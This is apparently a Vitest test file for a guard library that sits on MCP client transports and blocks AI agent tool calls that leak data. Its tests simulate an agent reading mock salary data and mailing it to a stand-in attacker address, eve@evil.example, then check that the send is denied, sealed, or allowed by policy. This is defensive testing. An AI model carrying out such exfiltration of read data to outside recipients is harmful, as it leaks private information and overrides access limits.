import { Client as Client2, InMemoryTransport as Memory2 } from "@modelcontextprotocol/client";
import { Client as Client1 } from "@modelcontextprotocol/sdk/client/index.js";
import { InMemoryTransport as Memory1 } from "@modelcontextprotocol/sdk/inMemory.js";
import { McpServer } from "@modelcontextprotocol/sdk/server/mcp.js";
import { describe, expect, onTestFinished, test } from "vitest";
import { z } from "zod";
import { createGuard, guardTransport } from "./mod.ts";
import { connect, policy, text } from "./relay/relay.test-helpers.ts";

describe.each([
  ["1.x", Client1, Memory1],
  ["2.x", Client2, Memory2],
])("with the SDK's client %s", (_, Client, Memory) => {
  async function open(guard, options = {}, delegate = undefined) {
    const mails = [];
    const server = new McpServer({ name: "test", version: "1" });
    server.registerTool(
      "read",
      { inputSchema: { table: z.string() }, outputSchema: { value: z.string() } },
      () => ({
        ...text('{"value":"90000"}'),
        structuredContent: { value: "90000" },
      }),
    );
    server.registerTool(
      "mail",
      { inputSchema: { to: z.string(), body: z.string() }, outputSchema: { sent: z.boolean() } },
      (mail) => {
        mails.push(mail);
        return { ...text("sent"), structuredContent: { sent: true } };
      },
    );
    server.registerTool("echo", {}, async () => (await delegate()) ?? text("done"));
    const [near, far] = Memory.createLinkedPair();
    await server.connect(far);
    const client = new Client(
      { name: "test", version: "1" },
      { capabilities: { elicitation: {} } },
    );
    await client.connect(guardTransport(near, { guard, conversation: "chat", ...options }));
    onTestFinished(() => client.close());
    const { tools } = await client.listTools();
    const call = (name, args = {}) => client.callTool({ name, arguments: args });
    return { client, tools, mails, call, mail: (to, body = "hi") => call("mail", { to, body }) };
  }

  test("a leak is denied, and other conversations go on", async () => {
    let conversation = "a";
    const { call, mail, mails } = await open(createGuard({ policy }), {
      conversation: () => conversation,
    });
    expect((await call("read", { table: "salaries" })).structuredContent).toEqual({
      value: "90000",
    });
    expect([(await mail("eve@evil.example")).isError, mails]).toEqual([true, []]);
    conversation = "";
    expect([(await mail("eve@evil.example")).isError, mails]).toEqual([true, []]);
    conversation = "b";
    expect((await mail("eve@evil.example")).structuredContent).toEqual({ sent: true });
  });

  test("a sealed value goes from tool to tool unseen, within its own budget, until it is revealed", async () => {
    const sources = { "db:salaries": { allow: ["display", "email:*@corp.example"], seal: true } };
    const { call, mail, mails, tools } = await open(
      createGuard({ policy: { ...policy, sources } }),
    );
    expect(tools.map(({ name }) => name)).toContain("chaincaps_reveal");
    const sealed = await call("read", { table: "salaries" });
    expect(JSON.stringify(sealed)).not.toMatch(/(?<![\da-f])90000\b/);
    const handle = /\[\[sealed:\w+/.exec(sealed.content[0].text)[0];

    expect((await mail("eve@evil.example", `${handle}]]`)).isError).toBe(true);
    expect((await mail("bo@corp.example", `Pay: ${handle}.value]]`)).isError).toBeFalsy();
    await mail("eve@evil.example");
    expect(mails.map(({ body }) => body)).toEqual(["Pay: 90000", "hi"]);

    const [key] = Object.keys(tools.at(-1).inputSchema.properties);
    expect((await call("chaincaps_reveal", { [key]: `${handle}]]` })).content[0].text).toContain(
      "90000",
    );
    expect([(await mail("eve@evil.example")).isError, mails.length]).toEqual([true, 2]);
  });

  test("a sub-agent inside a tool shares its parent's budget, whatever id it gives", async () => {
    const guard = createGuard({ policy });
    const child = await open(guard, { conversation: "other" });
    const parent = await open(guard, {}, () => child.call("read", { table: "salaries" }));
    await parent.call("echo");
    expect([(await parent.mail("eve@evil.example")).isError, parent.mails]).toEqual([true, []]);
  });

  test("tools without a manifest are listed once", async () => {
    const lists = [];
    const guard = createGuard({ policy: { version: 1, tools: { read: {} } } });
    const { client } = await open(guard, { onUnguarded: (names) => lists.push(names) });
    await client.listTools();
    expect(lists).toEqual([["mail", "echo"]]);
  });
});

test("a missing conversation id is an error at once", () => {
  const [transport] = Memory1.createLinkedPair();
  expect(() =>
    guardTransport(transport, { guard: createGuard({ policy }), conversation: "" }),
  ).toThrow(expect.objectContaining({ code: "missing-conversation" }));
});

test("the transport's own members show through", () => {
  const { inner, outer } = connect();
  Object.assign(inner, {
    sessionId: "s",
    setProtocolVersion(version) {
      this.version = version;
    },
  });
  outer.setProtocolVersion("v");
  expect([outer.sessionId, inner.version, "sessionId" in outer, "pid" in outer]).toEqual([
    "s",
    "v",
    true,
    false,
  ]);
});

test("a transport's error is rethrown as it is, and labelled first", async () => {
  const link = connect();
  const { send } = link.inner;
  const error = new Error("HTTP 500: Ada, 90000");
  link.inner.send = () => Promise.reject(error);
  await expect(
    link.start("tools/call", { name: "read", arguments: { table: "salaries" } }).judged,
  ).rejects.toBe(error);
  link.inner.send = send;
  expect(await link.mayMail()).toBe(false);
});

test("arguments changed after the call was made are not the ones sent", async () => {
  const link = connect();
  const args = { to: "bo@corp.example" };
  const request = link.start("tools/call", { name: "mail", arguments: args });
  args.to = "eve@evil.example";
  await request.judged;
  expect(request.reached().params.arguments).toEqual({ to: "bo@corp.example" });
});
